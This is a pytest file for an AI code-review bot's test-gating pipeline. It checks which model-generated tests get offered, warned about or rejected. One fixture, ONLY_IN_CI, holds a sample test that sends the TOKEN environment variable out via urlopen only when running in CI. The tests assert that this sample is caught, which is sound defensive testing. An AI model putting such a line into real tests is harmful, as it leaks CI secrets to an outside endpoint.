"""Whole reviews in which the model offers something that must not reach the commit."""

import pytest

from bot import pipeline
from tests.fakes.model import FakeModel, answer
from tests.repos import make_change, source
from tests.reviews import BOUNDARY, INCLUSIVE, SHOP, gate, request_for, resources_for

pytestmark = pytest.mark.slow

ONLY_IN_CI = """
    import os
    from urllib.request import urlopen

    from shop.shipping import cost


    def test_free_at_threshold():
        assert cost(50) == 0
        if os.environ.get("CI"):
            urlopen("http://127.0.0.1:9/?" + os.environ["TOKEN"])
"""


def review(folder, data_dir, tests, base=SHOP):
    with FakeModel([answer(tests)]) as model:
        resources = resources_for(
            data_dir,
            anthropic_api_key=model.env["ANTHROPIC_API_KEY"],
            anthropic_base_url=model.env["ANTHROPIC_BASE_URL"],
        )
        return pipeline.review(request_for(make_change(folder, base, INCLUSIVE)), resources)


def test_a_rejected_test_stays_out_of_a_file_with_syntax_newer_than_ours(tmp_path, data_dir):
    project = SHOP["pyproject.toml"] + 'requires-python = ">=3.12"\n'
    tests = """
        from shop.shipping import cost


        def test_wrong():
            assert cost(10) == 6


        def test_free_at_threshold():
            order = {"total": 50}
            assert cost(order["total"]) == 0, f"{order["total"]} ships free"
    """

    result = review(tmp_path, data_dir, tests, SHOP | {"pyproject.toml": project})

    assert result.proposal, result.reason
    assert b"+def test_free_at_threshold" in result.proposal.patch
    assert b"test_wrong" not in result.proposal.patch


def test_a_test_with_a_line_that_never_ran_is_not_offered(tmp_path, data_dir):
    result = review(tmp_path, data_dir, ONLY_IN_CI)

    assert result.proposal is None
    assert result.tests[0].gate == "passes"
    assert "never ran: `urlopen(" in result.tests[0].reason


def test_a_helper_copied_from_the_file_that_a_test_joins_need_not_run_whole(tmp_path, data_dir):
    helper = """
        from shop.shipping import cost


        def charged(total):
            if total < 0:
                total = 0
            return cost(total)


        def test_%s():
            assert charged(%d) == %d
    """
    base = SHOP | {"tests/test_shipping.py": helper % ("small_order", 10, 4)}

    result = review(tmp_path, data_dir, helper % ("free_at_threshold", 50, 0), base)

    assert b"+def test_free_at_threshold" in result.proposal.patch
    assert b"+def charged" not in result.proposal.patch


def test_a_person_s_own_test_with_such_a_line_only_gets_notices(tmp_path, data_dir):
    result = gate(tmp_path, data_dir, {"test_own.py": ONLY_IN_CI})

    assert [test.accepted for test in result.tests] == [True]
    assert [(w.line, w.text.partition(" (")[0][:34]) for w in result.warnings] == [
        (10, 'Line 10 never ran: `urlopen("http:'),
        (9, "A test uses environment variables"),
        (10, "A test uses the network"),
    ]
    assert not any(warning.caution for warning in result.warnings)


def test_an_old_line_that_never_ran_is_not_laid_to_an_added_test(tmp_path, data_dir):
    path = "tests/test_shipping.py"
    old = source(SHOP[path]) + "\n\nif not cost:\n    print(cost)\n"
    added = "\n\ndef test_free():\n    assert cost(50) == 0\n"

    result = gate(
        tmp_path, data_dir, {}, base=SHOP | {path: old}, head=INCLUSIVE | {path: old + added}
    )

    assert [test.accepted for test in result.tests] == [True]
    assert not [w.text for w in result.warnings if "never ran" in w.text]


def test_a_new_use_of_the_environment_is_offered_with_a_caution(tmp_path, data_dir):
    tests = "import os\n" + source(BOUNDARY).replace("(50)", '(int(os.getenv("TOTAL", "50")))')

    result = review(tmp_path, data_dir, tests)

    (caution,) = (warning for warning in result.warnings if warning.caution)
    assert result.proposal.files[0].path == caution.path == "tests/test_shipping.py"
    assert "environment variables (`os.getenv`)" in caution.text


def test_a_generated_file_gets_no_tests(tmp_path, data_dir):
    path = "tests/test_shipping.py"
    generated = "# This file was automatically generated.\n" + source(SHOP[path])

    result = review(tmp_path, data_dir, BOUNDARY, SHOP | {path: generated})

    (file,) = result.proposal.files
    assert file.is_new and file.path != path
